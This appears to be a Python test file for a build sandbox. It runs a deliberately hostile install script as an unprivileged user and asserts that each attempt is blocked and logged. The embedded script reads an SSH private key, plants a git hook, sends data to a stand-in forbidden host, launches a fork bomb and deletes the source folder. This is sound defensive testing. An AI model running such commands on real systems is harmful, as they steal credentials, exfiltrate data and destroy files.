"""Projects to build as a plain user, on a network that the test owns."""
import json
import os
import pathlib
import select
import sys

from support import NOBODY, SandboxTest, Settings

TESTS = pathlib.Path(__file__).resolve().parents[1]
sys.path.append(str(TESTS / "network"))
import rig

FORBIDDEN_HOST = "forbidden.example.com"
PRIVATE_KEY = "the-private-key"

# Each attempt prints how it went. The bomb's first process ends the others, so that the script can go on.
HOSTILE_SCRIPT = f"""
    cat ~/.ssh/id_ed25519 || echo "key: failed"
    echo 'echo planted' >.git/hooks/pre-commit || echo "hook: failed"
    for host in {FORBIDDEN_HOST} {rig.OTHER_PUBLIC}; do
        python3 -c "import socket; socket.create_connection(('$host', 80)).send(b'loot')" 2>&- || echo "$host: failed"
    done
    python3 -c '
    import os, signal
    alive, held = os.pipe()
    if bomb := os.fork():
        os.close(held)
        os.waitpid(bomb, 0)
        os.killpg(bomb, signal.SIGKILL)
        os.read(alive, 1)
        os.execlp("rm", "rm", "-r", "src")
    os.setpgid(0, 0)
    first = os.getpid()
    try:
        while True:
            os.fork()
    except BlockingIOError:
        if os.getpid() == first:
            print("bomb: failed", flush=True)
            os._exit(0)
        signal.pause()
    '
    test -e src || echo "sources: deleted"
"""


def snapshot(folder):
    """Every name beneath a folder, with its mode and contents."""
    return {str(path.relative_to(folder)): (path.lstat().st_mode, path.is_file() and path.read_bytes())
            for path in folder.rglob("*")}


class ProjectTest(SandboxTest):
    def enter_network(self):
        if rig.dns:
            return
        ProjectTest.is_root = os.geteuid() == 0
        try:
            rig.enter()
        except rig.Unavailable as reason:
            self.skipTest(str(reason))

    def setUp(self):
        self.enter_network()
        super().setUp()
        self.environment["PATH"] = f"{pathlib.Path(Settings.sentry).parent}:{self.environment['PATH']}"
        self.write(self.home / ".ssh/id_ed25519", PRIVATE_KEY, 0o600)
        self.write(self.home / ".gitconfig", "[user]\nname = Tester\nemail = tester@example.com\n")
        rig.dns.records[FORBIDDEN_HOST] = [rig.OTHER_PUBLIC]
        self.forbidden_server = self.enterContext(rig.listener(rig.OTHER_PUBLIC, 80))

    def as_user(self, script, **overrides):
        """Runs a shell script as a user with no privilege, who owns the test's folders."""
        if self.is_root:
            self.host(["chown", "-R", f"{NOBODY}:{NOBODY}", self.top], check=True)
            overrides = dict(user=NOBODY, group=NOBODY, extra_groups=[]) | overrides
        return self.host([*Settings.wrapper, "bash", "-ec", script], **overrides)

    def succeed(self, script, **overrides):
        result = self.as_user(script, **overrides)
        self.assertEqual(result.returncode, 0, f"{script}\n{result.stdout}\n{result.stderr}")
        return result.stdout

    def write_hostile_project(self):
        self.write("src/main.js", "console.log('honest');\n")
        self.write("install.sh", HOSTILE_SCRIPT)

    def assert_attempts_failed(self, output):
        for outcome in ("key: failed", "hook: failed", f"{FORBIDDEN_HOST}: failed", f"{rig.OTHER_PUBLIC}: failed",
                        "bomb: failed", "sources: deleted"):
            self.assertIn(outcome, output)
        self.assertNotIn(PRIVATE_KEY, output)
        self.assertEqual(select.select([self.forbidden_server], [], [], 0)[0], [])
        self.assertNotIn(FORBIDDEN_HOST, [name for name, _ in rig.dns.queries])

    def assert_attempts_recorded(self, log):
        records = [json.loads(line) for line in log.read_text().splitlines()]
        for wanted in [
            {"event": "exec", "arguments": ["cat", f"{self.home}/.ssh/id_ed25519"]},
            {"event": "denial", "action": "write", "subject": f"{self.work}/.git/hooks/pre-commit"},
            {"event": "denial", "action": "lookup", "subject": FORBIDDEN_HOST},
            {"event": "denial", "action": "connect", "subject": f"{rig.OTHER_PUBLIC}:80"},
            {"event": "limit", "limit": "pids"},
            {"event": "file", "path": f"{self.work}/src/main.js"},
            {"event": "exit"},
        ]:
            with self.subTest(wanted=wanted):
                self.assertTrue(any(wanted.items() <= record.items() for record in records), log.read_text()[-8000:])
